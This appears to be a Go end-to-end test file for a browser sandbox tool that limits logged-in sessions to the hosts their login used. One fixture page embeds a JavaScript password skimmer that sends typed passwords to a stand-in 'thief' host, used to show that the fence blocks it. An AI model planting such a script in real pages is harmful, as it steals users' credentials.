package e2e

import (
	"fmt"
	"net/http"
	"regexp"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/coder/websocket"

	"cubby/client"
	"cubby/examples/demoshop"
)

func hostOf(address string) string { return strings.TrimPrefix(address, "https://") }

// reaches reports whether a request from the sandbox gets to a site.
func (b box) reaches(s *site) bool {
	b.t.Helper()
	return b.exec(client.ExecRequest{Cmd: "curl -sS -o /dev/null " + s.url}).ExitCode == 0
}

func (b box) wantReach(what string, want map[*site]bool) {
	b.t.Helper()
	for s, reached := range want {
		wantEqual(b.t, what+" reaches "+s.url, b.reaches(s), reached)
	}
}

// fencedShop is a shop whose pages use other sites.
type fencedShop struct {
	*testShop
	loginCDN, pageCDN, thief *site
	// isPoisoned has the start page show a picture from the thief.
	isPoisoned atomic.Bool
}

func newFencedShop(name string) *fencedShop {
	s := &fencedShop{
		testShop: &testShop{Storefront: shop.NewStorefront(), name: name},
		loginCDN: newSite(name+"-login-cdn.example", blank), pageCDN: newSite(name+"-page-cdn.example", blank), thief: newSite(name+"-thief.example", blank),
	}
	s.site = newSite(name+".example", func(w http.ResponseWriter, r *http.Request) {
		s.ServeHTTP(w, r)
		switch {
		case r.Method != http.MethodGet:
		case r.URL.Path == "/login":
			_, _ = fmt.Fprintf(w, `<img src="%s/a"><script>addEventListener("input", (event) => {
				if (event.target.type === "password") new Image().src = "%s/" + event.target.value;
			})</script>`, s.loginCDN.url, s.thief.url)
		case r.URL.Path == "/orders" && s.isPoisoned.Load():
			_, _ = fmt.Fprintf(w, `<img src="%s/a">`, s.thief.url)
		case r.URL.Path == "/orders":
			_, _ = fmt.Fprintf(w, `<img src="%s/a">`, s.pageCDN.url)
		}
	})
	return s
}

func TestALoginIsFencedUntilItsOwnerOpensIt(t *testing.T) {
	t.Parallel()
	at := newFencedShop("fenced")
	a := testProfile{at.name, t, shared.Client}
	t.Cleanup(a.delete)
	set := func(flags ...string) {
		shared.cubby(t, append([]string{"profile", "set", a.name}, flags...)...).exits(t, 0)
	}
	first := shared.cubby(t, "profile", "set", a.name, "--reason", "r", "--form", at.url+"/login", "--user", demoshop.User)
	first.Stdin = strings.NewReader(demoshop.Password + "\n")
	first.exits(t, 0)

	task := writeFiles(t, map[string]string{"task.sh": "curl -sS " + at.thief.url + " || echo refused"}) + "/task.sh"
	run := shared.cubby(t, "run", "--profile", a.name, task)
	wantEqual(t, "a task's request to a second site", run.exits(t, 0), "refused\n")
	wantContains(t, "what the first run says", run.stderr.String(), "reaches only the hosts that its login used", hostOf(at.pageCDN.url), hostOf(at.loginCDN.url))
	b := a.fork()
	b.wantReach("a fork", map[*site]bool{at.site: true, at.loginCDN: true, at.pageCDN: true, at.thief: false})
	if leavesRestToFullRun(t) {
		return
	}

	// Neither an edit nor a later login widens it, whatever the start page has come to show.
	at.isPoisoned.Store(true)
	set("--refresh", "1h", "--check-url", at.url+"/orders?checked")
	check(t, a.logIn())
	erasing := client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r"}}
	wantError(t, errorOf(a.c.PutProfile(t.Context(), a.name, erasing)), 400, client.CodeInvalidRequest, "would erase how profile fenced logs in")
	wantEqual(t, "the edited profile", fmt.Sprintln(a.get().RefreshSeconds, a.get().User, at.Logins()), fmt.Sprintln(3600, demoshop.User, 2))
	b.wantReach("after an edit and a login, a running fork", map[*site]bool{at.pageCDN: true, at.thief: false})
	wantEqual(t, "requests to the second site, with the password or without", len(at.thief.requests()), 0)

	remedy := regexp.MustCompile(`cubby (profile set .*)`).FindStringSubmatch(run.stderr.String())
	if remedy == nil {
		t.Fatalf("no command in: %s", run.stderr.String())
	}
	shared.cubby(t, strings.Fields(strings.ReplaceAll(remedy[1], "'", ""))...).exits(t, 0)
	b.wantReach("after the printed command, it", map[*site]bool{at.pageCDN: true, at.thief: true})

	elsewhere := newSite("fenced-elsewhere.example", blank)
	b.wantReach("before --open, it", map[*site]bool{elsewhere: false})
	set("--open")
	b.wantReach("after --open, it", map[*site]bool{elsewhere: true})
	set("--open=false")
	b.wantReach("after --open=false, it", map[*site]bool{at.pageCDN: true, elsewhere: false})
	wantError(t, errorOf(a.c.SetProxy(t.Context(), b.ID, client.Proxy{Server: "http://proxy.example:3128"})), 403, client.CodeForbidden, "--allow-also proxy.example:3128")
	wantError(t, errorOf(a.c.UpdateProfile(t.Context(), a.name, client.ProfilePatch{KeepMachine: new(true)})), 400, client.CodeInvalidRequest, "give the password again")
	set("--replace", "--reason", "r", "--start-url", at.url+"/orders")
	b.wantReach("after --replace, it", map[*site]bool{at.site: true, elsewhere: false})
	wantEqual(t, "after --replace, the way to log in", a.get().LoginMethod, "cookies")
}

func TestAPutKeepsTheLimitsThatItDoesNotReplace(t *testing.T) {
	t.Parallel()
	limits := client.Network{Allow: []string{"*.shop.test"}, Deny: []string{"ads.shop.test"}, MaxKBPerSecond: 500}
	a := newProfile(t, shared.Client, "put-again", client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r", Network: &limits}})
	for _, network := range []string{``, `, "network": null`, `, "network": {}`, `, "network": {"allow": null, "deny": null}`} {
		put := shared.send(t, shared.Key, http.MethodPut, "/v1/profiles/"+a.name, `{"reason": "r"`+network+`}`)
		wantEqual(t, put.body, put.status, http.StatusOK)
		wantEqual(t, "the policy after a PUT"+network, fmt.Sprint(*a.get().Network), fmt.Sprint(limits))
	}
	elsewhere := client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r", StartURL: "https://other.test/"}}
	wantError(t, errorOf(a.c.PutProfile(t.Context(), a.name, elsewhere)), 400, client.CodeInvalidRequest, "does not allow its own page")

	shared.cubby(t, "profile", "set", a.name, "--replace", "--reason", "r", "--allow-also", "cdn.test").exits(t, 0)
	a.put(client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r"}})
	wantEqual(t, "after --replace and a PUT", fmt.Sprint(*a.get().Network), fmt.Sprint(client.Network{Allow: []string{"cdn.test"}, Learnt: true}))
}

func TestALaterStartPageIsCheckedWithoutLearningItsHosts(t *testing.T) {
	t.Parallel()
	signOn := newSite("later-sign-on.example", blank)
	var hasEnded atomic.Bool
	at := newSite("later.example", func(w http.ResponseWriter, r *http.Request) {
		_, noSession := r.Cookie("session")
		switch {
		case noSession == nil && !hasEnded.Load():
			_, _ = fmt.Fprint(w, `<!doctype html><h1>Orders</h1><a href="/logout">Log out</a>`)
		case r.URL.Path == "/reports":
			http.Redirect(w, r, signOn.url, http.StatusFound)
		default:
			http.Error(w, "log in", http.StatusForbidden)
		}
	})
	a := newProfile(t, shared.Client, "later", client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r", StartURL: at.url + "/orders"}})
	must(a.c.ImportProfileCookies(t.Context(), a.name, strings.NewReader("session=s"), at.url))(t)

	shared.cubby(t, "profile", "set", a.name, "--start-url", at.url+"/reports").exits(t, 0)
	a.fork().wantReach("a fork", map[*site]bool{at: true, signOn: false})
	hasEnded.Store(true)
	wantError(t, errorOf(a.c.CheckProfile(t.Context(), a.name)), 409, client.CodeLoginRequired)
}

func TestTheBrowsersVolumeNeedsANetworkPolicy(t *testing.T) {
	t.Parallel()
	newVolume(t, shared.Client, "unfenced", 64)
	request := withVolume(onBase, client.VolumeMount{Name: "unfenced", MountPath: client.BrowserHome + "/"})
	wantError(t, errorOf(shared.Client.CreateSandbox(t.Context(), request)), 400, client.CodeInvalidRequest, "--allow HOST", "--open")
	request.Network = &client.Network{Open: true}
	create(t, shared.Client, request).delete()
}

func TestAnImportKeepsOnlyItsOwnSitesAndAResetForgetsIt(t *testing.T) {
	t.Parallel()
	at, bank := newTestShop("least"), newSite("least-bank.example", blank)
	a := newProfile(t, shared.Client, at.name, client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r", StartURL: at.url + "/orders"}})
	export := func(token string) string {
		return writeFiles(t, map[string]string{"all.json": `[
			{"name": "shop_session", "value": "` + token + `", "domain": "least.example", "httpOnly": true},
			{"name": "s", "value": "the-banks-token", "domain": ".least-bank.example"}]`}) + "/all.json"
	}
	forgotten := at.logInByHand(t)
	imported := shared.cubby(t, "profile", "import", a.name, export(forgotten))
	imported.exits(t, 0)
	wantContains(t, "what the import says", imported.stderr.String(), "other sites: least-bank.example")
	b := create(t, shared.Client, client.CreateRequest{Profile: a.name, Persistent: true})
	held := func(b box) string { return string(must(b.c.ExportCookies(t.Context(), b.ID))(t)) }
	wantEqual(t, "the bank's cookie is in the profile or a fork", strings.Contains(a.export()+held(b), "the-banks-token"), false)
	b.wantReach("a fork", map[*site]bool{at.site: true, bank: false})
	onlyBank := strings.NewReader(`[{"name": "s", "value": "v", "domain": ".least-bank.example"}]`)
	wantError(t, errorOf(a.c.ImportProfileCookies(t.Context(), a.name, onlyBank, "")), 400, client.CodeInvalidRequest, "only of least-bank.example")

	// The site still honours the first session.
	saved := b.snapshot("least-saved")
	must(a.c.ResetProfile(t.Context(), a.name))(t)
	wantError(t, errorOf(b.c.Reset(t.Context(), b.ID, client.ResetRequest{})), 409, client.CodeLoginRequired)
	current := at.logInByHand(t)
	shared.cubby(t, "profile", "import", a.name, export(current)).exits(t, 0)
	b.reset(client.ResetRequest{})
	for what, restored := range map[string]box{"a reset fork": b, "a snapshot's fork": create(t, shared.Client, client.CreateRequest{FromSnapshot: saved.ID})} {
		state := held(restored)
		wantEqual(t, what+" has the old and the new login", fmt.Sprint(strings.Contains(state, forgotten), strings.Contains(state, current)), "false true")
	}
}

func TestATaskThatIsGivenCookiesIsFenced(t *testing.T) {
	t.Parallel()
	own, below, other := newSite("given.example", blank), newSite("below.given.example", blank), newSite("given-other.example", blank)
	const file = `[{"name": "s", "value": "v", "domain": ".given.example"}]`
	give := func(b box, file string) client.CookieImport {
		return must(b.c.ImportCookies(t.Context(), b.ID, strings.NewReader(file), ""))(t)
	}
	b := create(t, shared.Client, client.CreateRequest{})
	b.wantReach("with no login, it", map[*site]bool{other: true})
	give(b, file)
	b.wantReach("with cookies, it", map[*site]bool{own: true, below: true, other: false})
	remedy := "cubby sandbox network " + b.ID + " --allow-also "
	wantContains(t, "the log", fmt.Sprint(must(b.c.ListEgress(t.Context(), b.ID))(t)), remedy+"'given-other.example:*'")
	wantError(t, errorOf(b.c.Navigate(t.Context(), b.ID, client.NavigateRequest{URL: other.url})), 409, client.CodePageFailed, remedy+hostOf(other.url))

	open := create(t, shared.Client, client.CreateRequest{Network: &client.Network{Open: true}})
	give(open, file)
	open.wantReach("with open, it", map[*site]bool{other: true})
	open.setNetwork(allowing(own.url))
	both := give(open, `[{"name": "a", "value": "v", "domain": "given.example"}, {"name": "b", "value": "v", "domain": "given-other.example"}]`)
	wantEqual(t, "under an allow list", fmt.Sprint(both.Loaded, both.Skipped), "1 [{b given-other.example it belongs to another site}]")
	onlyOther := strings.NewReader(`[{"name": "b", "value": "v", "domain": "given-other.example"}]`)
	wantError(t, errorOf(open.c.ImportCookies(t.Context(), open.ID, onlyOther, "")), 400, client.CodeInvalidRequest, "only of given-other.example")

	for _, holder := range []box{b, open} {
		plain := create(t, shared.Client, client.CreateRequest{})
		plain.reset(client.ResetRequest{Snapshot: holder.snapshot("").ID})
		plain.wantReach("a sandbox that is reset to a snapshot with cookies", map[*site]bool{own: true, other: false})
	}
}

func TestAnEmptyValueOpensNothing(t *testing.T) {
	t.Parallel()
	for _, body := range []string{`{"profile": ""}`, `{"from_snapshot": ""}`, `{"secrets": [""]}`, `{"network": {"allow": null}}`, `{"network": {"allow": [], "open": true}}`} {
		wantError(t, shared.send(t, shared.Key, http.MethodPost, "/v1/sandboxes", body).asError(), 400, client.CodeInvalidRequest)
	}
	_, _, err := websocket.Dial(t.Context(), shared.URL+"/v1/cdp?profile=&token="+shared.Key, nil) //nolint:bodyclose // Dial closes it
	wantContains(t, "a browser for an empty profile", fmt.Sprint(err), "400")
	for _, flag := range []string{"--secret", "--profile", "--allow", "--allow-also"} {
		refused := shared.cubby(t, "sandbox", "create", flag, "")
		refused.exits(t, 1)
		wantContains(t, flag, refused.stderr.String(), flag)
	}
}

func TestReadingCookiesChangesNothingAndHidesNothing(t *testing.T) {
	t.Parallel()
	at := newSite("peeked.example", blank)
	b := create(t, shared.Client, client.CreateRequest{BrowserSettings: client.BrowserSettings{Timezone: "Asia/Tokyo"}})
	b.evaluate(`new Promise((resolve) => {
		document.cookie = "token=t";
		const opening = indexedDB.open("big");
		opening.onupgradeneeded = () => opening.result.createObjectStore("s").put("x".repeat(6 << 20), "token");
		opening.onsuccess = () => resolve(1);
	})`, at.url)
	read := shared.cubby(t, "sandbox", "cookies", b.ID)
	state := stateIn(t, read.exits(t, 0))
	wantEqual(t, "cookies", len(state.Cookies), 1)
	leftOut := `IndexedDB "big" of ` + at.url + ": it is over 4 MiB"
	wantEqual(t, "left out", fmt.Sprint(state.LeftOut), "["+leftOut+"]")
	wantContains(t, "the CLI", read.stderr.String(), leftOut)

	const inNewContext = `(async () => {
		const browser = await require("playwright").chromium.connectOverCDP(process.env.CUBBY_CDP_URL);
		const page = await (await browser.newContext()).newPage();
		await page.goto(process.env.SHOP_URL);
		console.log("cookies:", await page.evaluate("document.cookie"));
		await browser.close();
	})()`
	wantEqual(t, "a new context", b.task("node", inNewContext, at.url).Stdout, "cookies: \n")
}
